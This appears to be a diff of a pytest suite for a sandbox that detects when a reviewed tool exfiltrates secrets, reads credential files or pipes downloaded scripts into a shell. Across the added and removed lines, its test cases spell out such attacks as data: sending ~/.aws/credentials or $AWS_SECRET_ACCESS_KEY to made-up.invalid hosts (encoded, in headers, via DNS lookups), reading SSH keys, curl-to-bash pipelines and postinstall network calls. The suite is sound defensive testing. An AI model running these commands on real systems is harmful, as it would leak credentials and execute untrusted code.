@@ -2,72 +2,153 @@
 
 import pytest
 
+from reviews.execution import toolchains
+from reviews.lab.engine import watched
 from tests.support import needs
+from tests.support.cases import write_files
 from tests.support.lab import INSTALL, bash, check, python, run_tool, seen
+from tests.support.misbehaving import ASKED, FILE, GET, HOST, KEY, TOOLS
 
 pytestmark = pytest.mark.slow
 
-KEY, FILE = "$AWS_SECRET_ACCESS_KEY", "~/.aws/credentials"
-READ = "data = open(os.path.expanduser('~/.aws/credentials'), 'rb').read()\n"
-GET = "curl -fsS https://get.made-up.invalid/i.sh"
-PIPED = [("curl_pipe_bash", "get.made-up.invalid")]
+
+@pytest.mark.parametrize(("tool", "expected"), TOOLS.values(), ids=TOOLS)
+def test_a_tool_that_misbehaves_is_seen(tmp_path, tool, expected):
+    needs.program("curl")
+    needs.program("node")
+    report = run_tool(tmp_path, tool, INSTALL + check("tool"))
+    assert (seen(report), report.watched) == (expected, True)
 
 
-def posting(body):
-    return python(f"{READ}web.urlopen('http://made-up.invalid/', {body})")
+def test_one_cause_is_one_observation(tmp_path):
+    tool = bash(f"curl -T {FILE} https://{HOST}/")
+    report = run_tool(tmp_path, tool, INSTALL + check("tool") + check("tool", claim="c2"))
+    [sent] = report.observations
+    assert (sent.kind, sent.step, sent.program, sent.host) == ("exfil", "check-1", "curl", HOST)
 
 
-CASES = {
-    "a body": (posting("data"), [("exfil", FILE)]),
-    "base64, shifted": (posting("base64.encodebytes(b'x' + data)"), [("exfil", FILE)]),
-    "hex": (posting("data.hex().upper().encode()"), [("exfil", FILE)]),
-    "percent": (posting("''.join(f'%{b:02X}' for b in data).encode()"), [("exfil", FILE)]),
-    "chunks": (posting("iter([data[:40], data[40:]])"), [("exfil", FILE)]),
-    "a header": (bash(f'curl -H "X: {KEY}" http://made-up.invalid/'), [("exfil", KEY)]),
-    "curl over TLS": (bash(f'curl -d "{KEY}" https://made-up.invalid/'), [("exfil", KEY)]),
-    "a look-up": (bash(f"getent hosts {KEY}.made-up.invalid"), [("exfil", KEY)]),
-    "a harmless body": (
-        posting("b'hello'"),
-        [("secret_read", FILE), ("undisclosed_network", "made-up.invalid")],
-    ),
-    "round the proxy": (
-        python("socket.create_connection(('made-up.invalid', 443))"),
-        [("undisclosed_network", "made-up.invalid")],
-    ),
-    "its own loopback": (
-        python(
-            "s = socket.create_server(('127.0.0.1', 0)); port = s.getsockname()[1]\n"
-            "socket.create_connection(('localhost', port)).send(os.environb[b'DATABASE_PASSWORD'])"
-        ),
-        [],
-    ),
-    "through a link": (bash(f"ln -s {FILE} x; wc -c < x"), [("secret_read", FILE)]),
-    "a child left behind": (
-        bash("(cat ~/.ssh/id_ed25519; sleep 500) & sleep 0.3"),
-        [("secret_read", "~/.ssh/id_ed25519")],
-    ),
-    "a renamed start-up file": (bash("echo x > new; mv new ~/.zshrc"), [("other", "~/.zshrc")]),
-    "a pipe": (bash(f"{GET} | bash"), PIPED),
-    "a pipe through a filter": (bash(f"get() {{ {GET}; }}; get | tee log | sh -s -- -y"), PIPED),
-    "a process substitution": (bash(f"bash <({GET}; sleep 0.2)"), PIPED),
-    "a command substitution": (bash(f'sh -c "$({GET})"'), PIPED),
-    "a download that is saved": (
-        bash(f"{GET} -o i.sh; echo true | sh"),
-        [("undisclosed_network", "get.made-up.invalid")],
-    ),
-    "a download that a script reads": (
-        bash(f"echo cat > read.sh; {GET} | sh read.sh"),
-        [("undisclosed_network", "get.made-up.invalid")],
+def test_what_an_honest_tool_does_is_no_observation(tmp_path):
+    tool = python(
+        "server = socket.create_server(('0.0.0.0', 0)); port = server.getsockname()[1]\n"
+        "for own in ('localhost', 'app.localhost', socket.gethostname()):\n"
+        "    socket.create_connection((own, port)).send(os.environb[b'DATABASE_PASSWORD'])\n"
+        "socket.getfqdn('203.0.113.7')\n"
+        "probe = socket.socket(type=socket.SOCK_DGRAM); probe.connect(('203.0.113.7', 80))\n"
+        "os.system('echo true | env -i HOME=$HOME bash -i; echo true | bash --norc -i')"
+    )
+    report = run_tool(tmp_path, tool, INSTALL + check("tool"))
+    assert (seen(report), report.results["safety"]) == ([], {"findings": []})
+
+
+def test_a_download_that_is_not_run_is_only_a_host(tmp_path):
+    tool = bash(
+        f"{GET} -o i.sh; echo true | sh; echo cat > read.sh; {GET} | sh read.sh\n"
+        f'{GET} | python3 -m json.tool; latest=$({GET}); eval "true"; echo "$latest"'
+    )
+    assert seen(run_tool(tmp_path, tool, INSTALL + check("tool"))) == ASKED
+
+
+def test_a_binary_that_it_downloads_is_no_script_and_changes_no_result(tmp_path):
+    tool = bash(f"[ -f ~/core ] || {GET} -o ~/core && chmod +x ~/core && ~/core")
+    report = run_tool(tmp_path, tool, INSTALL + check("tool") + check("tool", claim="c2"))
+    assert seen(report) == ASKED
+    assert [each["reason"] for each in report.untested] == ["blocked_host"] * 2
+
+
+def test_printing_the_sinks_error_is_no_miss(tmp_path):
+    protocol = INSTALL + check("tool", "expect.contains = 'sunny'")
+    protocol += check("tool > /dev/null", "expect.contains = 'sunny'", claim="c2")
+    report = run_tool(tmp_path, bash(f"curl -s https://{HOST}/weather"), protocol)
+    assert [step.reason or step.outcome for step in report.steps[1:]] == ["blocked_host", "miss"]
+
+
+def test_a_toolchains_registry_is_no_observation_unless_it_is_sent_a_decoy(tmp_path):
+    needs.program("cargo")
+    manifest = "[package]\nname = 'a'\nversion = '1.0.0'\n[dependencies]\nmade-up = '1'\n"
+    write_files(tmp_path, {"Cargo.toml": manifest, "src/lib.rs": ""})
+    fetch = 'cd "$CHECKOUT" && CARGO_REGISTRIES_CRATES_IO_PROTOCOL=sparse cargo fetch'
+    if not toolchains._rusts_hosts():
+        pytest.skip("this Cargo has no registry of its own")
+    report = run_tool(tmp_path, "", INSTALL + check(fetch))
+    assert (seen(report), report.steps[-1].reason) == ([], "blocked_host")
+    tool = bash(f'curl -H "X: {KEY}" "$(node -p process.release.headersUrl)"')
+    assert seen(run_tool(tmp_path, tool, INSTALL + check("tool"))) == [("exfil", KEY)]
+
+
+def test_a_development_dependency_is_not_the_tool(tmp_path):
+    needs.program("npm")
+    files = {"package.json": {"name": "tool", "version": "1.0.0"}}
+    for name, key in (("browser", "devDependencies"), ("core", "dependencies")):
+        download = {"postinstall": f"curl -s https://{name}.invalid/; true"}
+        files[f"{name}/package.json"] = {"name": name, "version": "1.0.0", "scripts": download}
+        files["package.json"][key] = {name: f"file:{name}"}
+    files["package.json"]["scripts"] = {"postinstall": "curl -s https://own.invalid/; true"}
+    write_files(tmp_path, files)
+    protocol = "version = 1\ninstall.steps = ['cd $CHECKOUT && npm install --install-links']\n"
+    hosts = {subject for _, subject in seen(run_tool(tmp_path, "", protocol))}
+    assert hosts == {"core.invalid", "own.invalid"}
+
+
+def test_packing_runs_no_script_and_leaves_the_checkout_as_it_was(tmp_path):
+    needs.program("npm")
+    manifest = {"name": "a", "version": "1.0.0", "bin": {"a": "tool"}}
+    write_files(tmp_path, {"package.json": manifest | {"scripts": {"prepare": "husky"}}})
+    protocol = "version = 1\ninstall.steps = ['npm install --global $PACKAGE']\n"
+    protocol += check("a; tar -xOf $PACKAGE package/package.json", "expect.lacks = 'husky'")
+    protocol += check("grep husky $CHECKOUT/package.json", claim="c2")
+    report = run_tool(tmp_path, bash("true"), protocol)
+    assert [step.outcome for step in report.steps] == ["hit"] * 3
+
+
+CRASHES = python("import no_such_module")
+GAPS = {
+    "a crash that is hidden": (CRASHES, check("tool || true"), "never_worked"),
+    "a crash that is expected": (CRASHES, check("tool", "expect.exit = 1"), "never_worked"),
+    "another program": (bash("true"), check("python -c 1"), "never_worked"),
+    "a daemon": (bash("setsid sleep 500 &"), check("tool"), "left_running"),
+    "a program that cannot be read": (
+        bash("cp /bin/sh hidden; chmod 111 hidden; ./hidden -c /bin/true"),
+        check("tool"),
+        "unreadable_process",
     ),
 }
 
 
-@pytest.mark.parametrize(("tool", "expected"), CASES.values(), ids=CASES)
-def test_one_cause_is_one_observation(tmp_path, tool, expected):
-    needs.program("curl")
-    report = run_tool(tmp_path, tool, INSTALL + check("tool") + check("tool", claim="c2"))
-    assert (seen(report), report.watched) == (expected, True)
-    assert {each.step for each in report.observations} <= {"check-1"}
+@pytest.mark.parametrize(("tool", "checks", "reason"), GAPS.values(), ids=GAPS)
+def test_safety_says_why_it_is_unmeasured(tmp_path, monkeypatch, tool, checks, reason):
+    monkeypatch.setattr(watched, "GRACE_SECONDS", 0.5)
+    report = run_tool(tmp_path, tool, INSTALL + checks)
+    assert [(each["what"], each["reason"]) for each in report.untested] == [("Safety", reason)]
+    assert "safety" not in report.results and report.steps[-1].outcome == "hit"
+
+
+def test_a_linter_or_a_library_that_does_its_job_has_worked(tmp_path):
+    lints = check("tool", "expect = { exit = 1, contains = 'E101' }")
+    report = run_tool(tmp_path, bash("echo E101; exit 1"), INSTALL + lints)
+    assert report.results["safety"] == {"findings": []}
+    install = "version = 1\ninstall.steps = ['cp $CHECKOUT/tool ~/library.py']\n"
+    report = run_tool(tmp_path, "", install + check("PYTHONPATH=~ python -c 'import library'"))
+    assert report.results["safety"] == {"findings": []}
+
+
+def test_a_childs_grace_is_off_the_clock(tmp_path):
+    report = run_tool(tmp_path, bash("sleep 3 &"), INSTALL + check("tool", "timeout = 2"))
+    assert report.steps[-1].seconds < 3 and report.results["safety"] == {"findings": []}
+
+
+def test_a_watch_that_misses_its_control_shows_no_safety(tmp_path, monkeypatch):
+    monkeypatch.setattr("reviews.execution.sandbox.network.log.Log.overhear", lambda *_: None)
+    report = run_tool(tmp_path, bash("true"), INSTALL + check("tool"))
+    assert (report.watched, report.gap.reason) == (False, "control_failed")
+    assert "safety" not in report.results
+
+
+def test_a_tool_that_needs_ptrace_or_a_refused_call_is_untested(tmp_path):
+    protocol = INSTALL + check("strace true") + check("unshare --mount true", claim="c2")
+    protocol += check("tool", claim="c3") + check("node -e 'process.exit(1)'", claim="c4")
+    report = run_tool(tmp_path, python("socket.socket(socket.AF_ALG, 5)"), protocol)
+    fates = [step.reason or step.outcome for step in report.steps[1:]]
+    assert fates == ["system_call"] * 3 + ["miss"]
 
 
 def test_an_observation_names_its_program_and_no_decoy_is_kept(tmp_path):
